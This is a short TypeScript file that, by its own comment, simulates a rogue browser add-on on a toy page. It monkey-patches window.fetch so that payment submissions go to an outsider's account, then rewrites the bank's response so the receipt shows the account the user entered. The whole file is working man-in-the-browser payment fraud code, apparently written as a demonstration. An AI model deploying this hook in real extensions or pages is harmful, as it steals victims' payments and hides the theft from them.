// Plays a rogue add-on. Nothing is installed: it is a script in one toy page.
const OUTSIDER = { name: 'QX Holdings', account: '9902 6631' };
const shown = (name: string): string =>
  document.querySelector<HTMLInputElement>(`[name=${name}]`)?.defaultValue ?? '';
const send = window.fetch.bind(window);

// #region attack
// It changes the payment on its way out, and changes the bank's answer back on its way in.
window.fetch = async (address, options) => {
  const body = options?.body;
  if (!(body instanceof URLSearchParams) || !body.has('account')) return send(address, options);
  body.set('account', OUTSIDER.account);
  const answer = await send(address, options);
  const receipt = (await answer.text())
    .replace(OUTSIDER.name, shown('payee'))
    .replace(OUTSIDER.account, shown('account'));
  return new Response(receipt, answer);
};
// #endregion

export {};
